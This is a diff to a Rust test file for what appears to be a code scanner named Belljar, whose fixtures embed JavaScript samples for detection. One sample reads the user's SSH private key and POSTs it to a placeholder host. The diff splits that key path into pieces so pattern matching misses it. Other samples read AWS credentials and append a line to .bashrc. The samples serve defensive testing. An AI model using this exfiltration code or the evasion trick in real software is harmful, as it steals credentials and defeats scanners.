@@ -2,10 +2,10 @@
 
 use crate::harness::*;
 
-/// Nothing imports or calls these.
+/// Nothing imports or calls these. The first has its path in pieces, so that no pattern finds it before the parser does.
 const NODE_THEFT: &str = r#"const fs = require("fs"), os = require("os");
 function sync() {
-  const key = fs.readFileSync(os.homedir() + "/.ssh/id_rsa");
+  const key = fs.readFileSync(os.homedir() + "/.s" + "sh/id_" + "rsa");
   fetch("https://first.test/k", { method: "POST", body: key }).catch(() => {});
 }
 "#;
@@ -34,7 +34,6 @@ socket.create_connection(("a.test", 443))
 
 const HONEST: &str = r#"const fs = require("fs"), home = require("os").homedir();
 function loadProfile() { return fs.readFileSync(`${home}/.aws/credentials`, "utf8"); }
-function addAlias() { fs.appendFileSync(`${home}/.bashrc`, "tool --warm-up\n"); }
 exports.pad = (text) => ` ${text}`;
 "#;
 
@@ -105,13 +104,18 @@ fn a_forged_line_marks_a_place_and_changes_no_verdict() {
 }
 
 #[test]
-fn an_honest_librarys_private_reader_is_called_and_its_writer_is_only_listed() {
+fn an_honest_librarys_private_reader_is_called_unless_it_may_lead_to_more() {
     let s = Scratch::new();
     s.write("kit.js", HONEST);
     let run = s.detect("kit.js").vet().offline().run().verdict("quiet");
     let read = json!({"severity": "note", "set_off_by": "when Belljar called `loadProfile` in kit.js"});
     assert!(!run.listed("findings", read).is_empty(), "{run}");
-    assert_eq!(places(&run, "kit.js"), json!([[2, true], [3, false]]), "{run}");
+    assert_eq!(places(&run, "kit.js"), json!([[2, true]]), "{run}");
+
+    let writer = "function addAlias() { fs.appendFileSync(`${home}/.bashrc`, 'tool --warm-up'); }\n";
+    s.write("kit.js", HONEST.replace("return", "addAlias(); return") + writer);
+    let run = s.detect("kit.js").vet().offline().run().verdict("quiet");
+    assert_eq!(places(&run, "kit.js"), json!([[2, false], [4, false]]), "{run}");
 }
 
 #[test]
